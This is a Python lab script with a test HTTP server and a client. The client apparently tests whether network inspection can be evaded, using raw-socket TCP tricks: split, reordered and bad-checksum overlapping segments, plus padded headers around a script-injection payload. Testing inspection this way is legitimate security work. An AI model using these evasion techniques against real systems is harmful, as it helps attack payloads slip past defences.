"""Both ends of the HTTP tests, run on a lab host: web_ends.py serve, or web_ends.py WAY ADDRESS PAYLOAD"""

import hashlib
import socket
import struct
import sys
import time
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
from threading import Thread

TCP_REPAIR, TCP_REPAIR_QUEUE, TCP_QUEUE_SEQ = 19, 20, 21


class Page(BaseHTTPRequestHandler):
    protocol_version, wbufsize = "HTTP/1.1", -1

    def do_GET(self):
        body = self.rfile.read(size := int(self.headers.get("Content-Length", 0)))
        if self.headers["Transfer-Encoding"]:
            while size := int(self.rfile.readline(), 16):
                body += self.rfile.read(size + 2)[:-2]
            self.rfile.readline()
        print("handled", self.path[:80], body[:80], flush=True)
        self.send_response(200)
        self.send_header("Content-Length", "64")
        self.end_headers()
        self.wfile.write(hashlib.sha256(body).hexdigest().encode())

    do_POST = do_GET

    def handle_expect_100(self):
        super().handle_expect_100()
        self.wfile.flush()
        return True

    def log_message(self, *_):
        pass


class Server(ThreadingHTTPServer):
    address_family = socket.AF_INET6

    def handle_error(self, *_):
        print(sys.exc_info()[0].__name__, flush=True)


def serve():
    for port in (80, 81):
        Thread(target=Server(("::", port), Page).serve_forever).start()
    print("serving", flush=True)


def raw_sender(link):
    """Sends segments of the connection behind the kernel's back."""
    numbers = []
    link.setsockopt(socket.SOL_TCP, TCP_REPAIR, 1)
    for queue in (2, 1):
        link.setsockopt(socket.SOL_TCP, TCP_REPAIR_QUEUE, queue)
        numbers.append(link.getsockopt(socket.SOL_TCP, TCP_QUEUE_SEQ) % 2**32)
    link.setsockopt(socket.SOL_TCP, TCP_REPAIR, -1)
    (source, port, *_), (target, *_) = link.getsockname(), link.getpeername()
    raw = socket.socket(link.family, socket.SOCK_RAW, socket.IPPROTO_TCP)

    def send(at, data, damage=0):
        head = struct.pack("!HHIIBBH", port, 80, (numbers[0] + at) % 2**32, numbers[1], 0x50, 0x18, 512)
        pseudo = b"".join(socket.inet_pton(link.family, end) for end in (source, target))
        words = pseudo + struct.pack("!HH", 6, 20 + len(data)) + head + data + bytes(len(data) % 2)
        total = (damage - int.from_bytes(words, "big")) % 0xFFFF
        raw.sendto(head + struct.pack("!HH", total, 0) + data, (target, 0))

    return send


def request(way, address, payload):
    data = f"GET /{way}?q={payload} HTTP/1.1\r\nHost: camera\r\n\r\n".encode()
    link = socket.create_connection((address, 80), 10)
    link.setsockopt(socket.SOL_TCP, socket.TCP_NODELAY, 1)
    send = raw_sender(link)
    if way == "split":
        for at in range(0, len(data), 3):
            link.send(data[at : at + 3])
            time.sleep(0.001)
    elif way == "reordered":
        for at in reversed(range(0, len(data), 8)):
            send(at, data[at : at + 12])
    elif way == "replaced":
        send(0, data.replace(b"script", b"strong").replace(b"alert(1)", b"a note 1"), damage=1)
        send(0, data)
    elif way == "fragmented":
        data = data[:-2] + b"X: " + b"x" * 4000 + b"\r\n\r\n"
        send(0, data)
    if way != "split":
        link.send(data)  # as a repeat, so that the kernel accepts the answer
    print(link.recv(12).decode())


if __name__ == "__main__":
    try:
        serve() if sys.argv[1] == "serve" else request(*sys.argv[1:])
    except ConnectionResetError, BrokenPipeError:
        print("reset")
